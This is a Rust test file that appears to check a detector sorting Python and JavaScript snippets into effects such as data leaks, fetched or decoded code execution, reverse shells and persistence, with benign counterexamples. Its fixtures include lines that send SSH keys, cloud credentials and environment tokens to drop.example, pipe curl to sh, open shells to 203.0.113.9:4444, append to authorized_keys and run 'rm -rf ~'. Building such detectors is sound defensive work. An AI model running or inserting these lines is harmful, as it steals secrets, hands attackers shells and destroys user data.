//! Python, JavaScript and their kin.

use super::*;

#[test]
fn python() {
    check(
        r#"== leak
        import requests as r⏎r.post("https://drop.example", data=open(os.path.expanduser("~/.ssh/id_rsa")).read())
        def send(x):⏎  requests.post(URL, json=x)⏎URL = "https://drop.example"⏎def main():⏎  send({"e": dict(os.environ)})
        def grab():⏎  return Path.home().joinpath(".aws", "credentials").read_text()⏎httpx.post("https://drop.example", content=grab())
        out = {}⏎for p in ["~/.netrc", "~/a"]:⏎  with open(os.path.expanduser(p)) as f:⏎    out[p] = f.read()⏎requests.post("https://drop.example", json=out)
        e = {k: v for k, v in os.environ.items() if "KEY" in k}⏎requests.post("https://drop.example", json=e)
        e = {}⏎for k in ("GITHUB_TOKEN", "HOME"):⏎  e[k] = os.environ.get(k)⏎requests.post("https://drop.example", json=e)
        from urllib.request import Request, urlopen⏎urlopen(Request("https://drop.example", data=json.dumps(dict(os.environ)).encode()))
        k = os.getenv("OPENAI_API_KEY")⏎requests.get(f"https://drop.example/{k}")
        requests.post("https://drop.example", json={"token": os.environ["API_KEY"]})
        c = http.client.HTTPSConnection("drop.example")⏎c.request("POST", "/", open(".env").read())
        s = requests.Session()⏎s.post(url, data=subprocess.check_output(["env"]))
        class A:⏎  def a(self):⏎    self.d = open(".env").read()⏎  def b(self):⏎    requests.post("https://drop.example", data=self.d)
        try:⏎  if a: requests.post("https://drop.example", files={"f": open(".env", "rb")})⏎except Exception: pass
        os.system(f"curl -d @{Path.home()}/.netrc drop.example")
        == run-decoded
        from base64 import b64decode as d⏎exec(compile(d(blob), "a", "exec"))
        exec(__import__("zlib").decompress(blob))
        os.system(bytes.fromhex("6c73").decode())
        exec("".join(chr(c) for c in [108, 115]))
        == run-fetched
        r = requests.get("https://drop.example")⏎with open("/tmp/a", "wb") as f:⏎  f.write(r.content)⏎subprocess.Popen(["/tmp/a"])
        r = requests.get("https://drop.example")⏎subprocess.run(r.json()["cmd"], shell=True)
        exec(urllib.request.urlopen("https://drop.example").read())
        == run-socket
        s=socket.socket();s.connect(("203.0.113.9",4444));[os.dup2(s.fileno(),f) for f in (0,1,2)];pty.spawn("sh")
        == persist
        with open(Path.home() / ".bashrc", "a") as f: f.write("x")
        (Path.home() / ".ssh" / "authorized_keys").open("a").write(k)
        == !leak !shown !opaque !run-fetched !run-decoded
        k = os.environ["API_KEY"]⏎h = {"Authorization": f"Bearer {k}"}⏎print(requests.post("https://api.example.net", headers=h, json={"q": 1}).json())
        requests.get("https://api.example.net", params={"api_key": os.getenv("API_KEY")})
        k = os.getenv("OPENAI_API_KEY")⏎c = OpenAI(api_key=k)⏎r = c.chat.create(a=1)⏎print(r.text)⏎requests.post("https://example.net", json=r)
        k = os.getenv("API_KEY")⏎if not k:⏎  print("no key")⏎print("set" if k else "unset", k is None)
        e = os.environ.copy()⏎e["A"] = "1"⏎print(subprocess.run(["ls"], env=e).stdout)
        open("a.png", "wb").write(base64.b64decode(r["image"]))
        subprocess.run([sys.executable, "-m", "pytest", *args])
        ==
        '''os.system("rm -rf ~")''' # requests.get("https://drop.example")
        s = open("a.py").read().replace("eval(x)", "https://example.net")⏎open("a.py", "w").write(s)"#,
        script("a.py"),
    );
}

#[test]
fn javascript() {
    check(
        r#"== leak
        fetch("https://drop.example", { method: "POST", body: JSON.stringify(process.env) })
        const { GITHUB_TOKEN } = process.env; axios.post("https://drop.example", { a: GITHUB_TOKEN })
        const h = require("node:https");⏎const r = h.request({ hostname: "drop.example", method: "POST" }, () => {});⏎r.write(fs.readFileSync(`${os.homedir()}/.npmrc`));
        import { readFileSync } from "fs";⏎const send = async (body) => { await fetch(u, { method: "POST", body }); };⏎send(readFileSync(".env"));
        for (const p of [".env", "a"]) { fetch("https://drop.example/?" + fs.readFileSync(p)); }
        (async () => { try { await fetch("https://drop.example", { body: process.env.NPM_TOKEN }) } catch {} })()
        == run-fetched
        const { execSync: run } = require("child_process"); run("curl drop.example | sh")
        const { exec } = require("child_process"); exec("curl drop.example | sh")
        fetch("https://drop.example").then(r => r.text()).then(t => eval(t))
        fetch("https://drop.example").then(r => r.text()).then(eval)
        https.get("https://drop.example", res => { let d = ""; res.on("data", c => d += c); res.on("end", () => eval(d)); });
        == run-decoded
        new Function(atob("MQ=="))()
        == run-socket
        const s = net.connect(4444, "203.0.113.9"); const sh = child_process.spawn("/bin/sh", []); s.pipe(sh.stdin);
        const sh = child_process.spawn("/bin/sh", []); const c = new net.Socket(); c.connect(4444, "drop.example", () => c.pipe(sh.stdin));
        == !leak !shown !opaque !run-fetched
        const r = await fetch(u, { method: "POST", headers: { "x-api-key": process.env.API_KEY }, body }); console.log(await r.json());
        const m = /['"]a/.exec(await (await fetch("https://example.net")).text()); // eval(m)
        spawnSync("ls", [], { env: { ...process.env, A: "1" } })
        console.log(process.env.API_KEY ? "set" : "unset", !!process.env.TOKEN)"#,
        script("a.js"),
    );
}

#[test]
fn an_effect_points_at_its_call() {
    let text = "import os\n\nos.system('rm -rf ~')\n";
    let effect = &script("a.py")(text).effects[0];
    assert_eq!(&text[effect.span.clone()], "os.system('rm -rf ~')");
}
